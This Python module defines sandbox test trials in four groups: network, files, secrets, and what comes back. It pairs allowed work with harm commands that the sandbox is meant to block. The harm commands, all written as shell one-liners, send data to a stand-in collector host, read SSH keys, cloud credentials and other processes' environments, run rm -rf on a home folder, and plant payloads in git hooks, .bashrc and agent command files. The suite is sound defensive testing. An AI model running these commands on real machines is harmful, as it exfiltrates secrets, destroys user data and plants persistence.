"""The harms that a sandbox should stop, and the work that it should allow, in four groups."""

from dataclasses import dataclass
from socket import SOCK_STREAM

import lab
from matrix.arrangements import bystander, file, laptop_port, shell, unix_socket, variable
from matrix.listeners import file_holds_token, local_socket, lock_is_held
from matrix.row import Arrange
from matrix.scene import Scene
from matrix.scoreboard.effects import (Effect, api_got_the_key, collected, key_was_served,
                                       looked_up, printed, runs_when, served, token_is_gone,
                                       user_finds)


@dataclass(frozen=True)
class Trial:
    """`job` is a shell script. `effect` is the harm, or the work's result."""

    id: str
    is_work: bool
    job: str
    effect: Effect
    arrange: tuple[Arrange, ...]


def harm(trial_id: str, job: str, effect: Effect, *arrange: Arrange) -> Trial:
    return Trial(trial_id, False, job, effect, arrange)


def work(trial_id: str, job: str, effect: Effect, *arrange: Arrange) -> Trial:
    return Trial(trial_id, True, job, effect, arrange)


def reads(trial_id: str, path: str) -> Trial:
    return harm(trial_id, f"cat {path}", printed(), file(path))


def writes(trial_id: str, path: str, *arrange: Arrange) -> Trial:
    return harm(trial_id, f"mkdir -p $(dirname {path}); echo {{token}} >>{path}",
                file_holds_token(path), *arrange)


def plants(trial_id: str, path: str, users_command: str, *arrange: Arrange) -> Trial:
    return harm(trial_id, f"mkdir -p $(dirname {path}); echo '{PAYLOAD}' >>{path}; chmod +x {path}",
                runs_when(users_command), *arrange)


def outlives_the_run(scene: Scene) -> bool:
    """A sandbox may return while its kill is still under way."""
    try:
        return not lab.wait_until(lambda: not lock_is_held(scene), "the job to end", seconds=3)
    except TimeoutError:
        return True


def python(source: str) -> str:
    return f'python3 -Sc "from socket import *; setdefaulttimeout(20); {source}"'


def sends(family: str, kind: str, address: str) -> str:
    return python(f"s = socket(AF_{family}, SOCK_{kind}); s.connect({address}); "
                  "s.send(b'{token}')" + ("; s.recv(1)" if address.endswith(" 7)") else ""))


def talks_to_itself(family: str, address: str) -> str:
    return python(f"s = socket(AF_{family}); s.bind({address}); s.listen(); "
                  f"c = socket(AF_{family}); c.connect(s.getsockname()); c.send(b'{{tail}}'); "
                  "print('{head}' + s.accept()[0].recv(99).decode())")


def shared_temporary_file(scene: Scene) -> None:
    scene.addCleanup(scene.write("/tmp/notes", scene.token).unlink)


def udp_service(scene: Scene) -> None:
    own = lab.listening_socket(lab.addresses.WEB, 443, udp=True)
    scene.addCleanup(own.close)
    scene.notes["socket"] = own


def reached(scene: Scene) -> bool:
    lab.barrier()
    return local_socket(scene)


CURL = "curl -sS -m 25"
WITH_KEY = f'{CURL} -H "Authorization: Bearer $API_KEY"'
# The token is in two parts wherever the job's own text could otherwise be taken for the effect.
SAY = "echo {head}''{tail}"
PAYLOAD = "echo {token} >~/ran"

NETWORK = [
    harm("send-to-another-host", CURL + " http://collector.test/{token}", collected),
    harm("send-past-the-proxy", sends("INET", "STREAM", "('{COLLECTOR}', 7)"), collected),
    harm("send-by-ipv6", sends("INET6", "STREAM", "('{COLLECTOR6}', 7)"), collected),
    harm("send-by-udp", sends("INET", "DGRAM", "('{COLLECTOR}', 7)"), collected),
    harm("send-in-a-lookup", "getent hosts {token}.collector.test", looked_up),
    harm("send-in-a-refused-name", CURL + " http://{token}.collector.test/", looked_up),
    harm("send-to-another-port", CURL + " http://example.test:8080/{token}", served),
    harm("send-to-another-site-at-an-allowed-address",
         CURL + " -k --connect-to ::example.test: https://denied.test/{token}", served),
    harm("send-to-an-allowed-host", CURL + " https://example.test/{token}", served),
    harm("read-cloud-metadata", CURL + " --noproxy '' http://{METADATA}/",
         printed(lab.METADATA_SECRET)),
    harm("follow-an-allowed-name-inside", CURL + " http://moved.test/{token}", served),
    harm("reach-a-local-port", sends("INET", "STREAM", "('127.0.0.1', {port})") + "; " + CURL
         + " -m 3 --noproxy '' http://127.0.0.1:{port}/", reached, laptop_port("127.0.0.1")),
    harm("reach-a-local-unix-socket", sends("UNIX", "STREAM", "'/run/daemon.socket'"), reached,
         unix_socket(SOCK_STREAM, "/run/daemon.socket")),
    harm("reach-an-abstract-socket", sends("UNIX", "STREAM", "chr(0) + 'daemon'"), reached,
         unix_socket(SOCK_STREAM, "@daemon")),
    work("fetch-over-https", CURL + " https://example.test/", printed("hello from example.test")),
    work("fetch-with-no-proxy-support", CURL + " --noproxy '*' https://example.test/",
         printed("hello from example.test")),
    work("use-udp-to-an-allowed-host", sends("INET", "DGRAM", "('example.test', 443)"), reached,
         udp_service),
    work("serve-itself-on-loopback", talks_to_itself("INET", "('127.0.0.1', 0)"), printed()),
    work("serve-itself-on-a-unix-socket", talks_to_itself("UNIX", "'own.socket'"), printed()),
]

FILES = [
    reads("read-a-document", "{home}/Documents/letter"),
    reads("read-another-project", "{home}/other/source.c"),
    harm("read-a-temporary-file", "cat /tmp/notes", printed(), shared_temporary_file),
    harm("read-through-a-link", "ln -s {home}/Documents/letter link; cat link", printed(),
         file("{home}/Documents/letter")),
    writes("write-in-the-home", "{home}/Documents/letter", file("{home}/Documents/letter", "")),
    writes("write-another-project", "{home}/other/source.c", file("{home}/other/source.c", "")),
    harm("destroy-a-document", "rm -rf {home}/Documents", token_is_gone,
         file("{home}/Documents/letter")),
    harm("destroy-uncommitted-work-for-good", "rm draft.c", token_is_gone, file("draft.c")),
    work("read-the-project", "cat draft.c", printed(), file("draft.c")),
    work("read-its-history", "git log", printed(), shell("git commit --allow-empty -qm {token}")),
    work("use-a-temporary-file", f'f=$(mktemp) && {SAY} >"$f" && cat "$f"', printed()),
    work("use-a-cache-in-the-home",
         f"mkdir -p ~/.cache/tool && {SAY} >~/.cache/tool/entry && cat ~/.cache/tool/entry",
         printed()),
    work("run-a-tool-of-the-users", "tool", printed(),
         file("{home}/.local/bin/tool", "#!/bin/sh\necho {token}\n", 0o755),
         variable("PATH", "{home}/.local/bin:/usr/bin:/bin")),
    work("start-a-sandbox-of-its-own", f"unshare -Um {SAY}", printed()),
]

SECRETS = [
    reads("read-an-ssh-key", "{home}/.ssh/id_ed25519"),
    reads("read-cloud-credentials", "{home}/.aws/credentials"),
    reads("read-the-projects-env-file", ".env"),
    reads("read-a-secret-under-a-plain-name", "settings.py"),
    harm("read-a-login-in-gits-settings", "cat .git/config", printed(),
         shell("git remote add origin https://alice:{token}@example.test/project.git")),
    harm("read-another-variable", "env", printed(), variable("DEPLOY_TOKEN")),
    harm("read-another-process", "cat /proc/[0-9]*/environ", printed(), bystander),
    harm("see-the-api-key", "env", printed("{key}")),
    harm("send-the-api-key-to-another-host", WITH_KEY + " https://example.test/", key_was_served),
    harm("have-the-api-key-quoted-back", WITH_KEY + " https://api.test/", printed("{key}")),
    work("call-the-api", WITH_KEY + " https://api.test/", api_got_the_key),
    work("read-an-ordinary-variable", "echo $BUILD_MODE", printed(), variable("BUILD_MODE")),
]

RETURNS = [
    plants("plant-a-git-hook", ".git/hooks/pre-commit", "git commit --allow-empty -m next"),
    harm("plant-a-git-setting", f"git config core.fsmonitor '{PAYLOAD}; false'",
         runs_when("git status")),
    plants("plant-in-a-shells-start", "{home}/.bashrc", "bash -ic true",
           file("{home}/.bashrc", "")),
    plants("plant-in-a-dependency", "node_modules/tool/run", "sh node_modules/tool/run",
           file("node_modules/tool/run", "")),
    plants("plant-in-the-tests", "test.sh", "sh test.sh"),
    writes("plant-a-workflow", ".github/workflows/release.yml"),
    writes("plant-an-agents-command", ".claude/commands/review.md"),
    writes("plant-an-editors-task", ".vscode/tasks.json"),
    harm("outlive-the-run", python(
        "import fcntl, os, time; f = open('lock'); fcntl.flock(f, fcntl.LOCK_EX); "
        "os.fork() and os._exit(0); os.setsid(); os.closerange(0, 3); time.sleep(20)"),
        outlives_the_run, file("lock", "")),
    work("bring-back-an-edit", "echo {token} >>source.c", file_holds_token("source.c")),
    work("bring-back-a-new-file", "mkdir lib; echo {token} >lib/new.c",
         file_holds_token("lib/new.c")),
    work("bring-back-a-commit",
         "echo more >>source.c; git -c user.name=job -c user.email=job@lab.test commit -am {token}",
         user_finds("git log --all")),
    work("bring-back-an-ignored-build", "mkdir build; echo {token} >build/out",
         file_holds_token("build/out")),
]

GROUPS = {"network": NETWORK, "files": FILES, "secrets": SECRETS, "what comes back": RETURNS}
TRIALS = {trial.id: trial for group in GROUPS.values() for trial in group}
